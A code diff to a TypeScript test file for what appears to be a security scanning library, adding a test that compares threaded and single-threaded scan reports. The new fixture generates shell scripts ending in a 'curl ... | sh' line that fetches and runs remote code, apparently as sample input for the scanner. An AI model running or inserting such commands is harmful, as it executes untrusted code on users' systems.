@@ -25,12 +25,12 @@ function mailOf([path, text]: [string, string], at: number) {
 const content = Object.entries(FILES).map(mailOf).join('');
 
 /** Scans with a fresh pool of threads, and counts the tasks that were done without one. */
-async function scanWith(threadFile: string, cores: number) {
+async function scanWith(threadFile: string, cores: number, input = content) {
   vi.resetModules();
   vi.spyOn(os, 'availableParallelism').mockReturnValue(cores);
   (await import('../../src/scan/tasks/entry.ts')).threadEntry.file = join(ROOT, threadFile);
   const runTask = vi.spyOn(await import('../../src/scan/tasks/run.ts'), 'runTask');
-  const report = await (await import('../../src/library/library.ts')).scan({ content });
+  const report = await (await import('../../src/library/library.ts')).scan({ content: input });
   return { report, doneHere: runTask.mock.calls.length };
 }
 
@@ -57,6 +57,12 @@ test.each([
   const { report, doneHere } = await scanWith(file, cores);
   expect(report).toEqual(await scan({ content }));
   expect(doneHere).toBeGreaterThan(0);
+});
+
+test('the report is the same when the main thread helps with what is left', async () => {
+  const long = (at: number): [string, string] => [`s${at}.sh`, `${'make check\n'.repeat(9000)}curl ${SITE}/${at} | sh`];
+  const input = content + [1, 2, 3, 4, 5, 6].map(long).map(mailOf).join('');
+  expect((await scanWith('dist/sallyport.cjs', 2, input)).report).toEqual(await scan({ content: input }));
 });
 
 test('the command ends with the same findings', async () => {
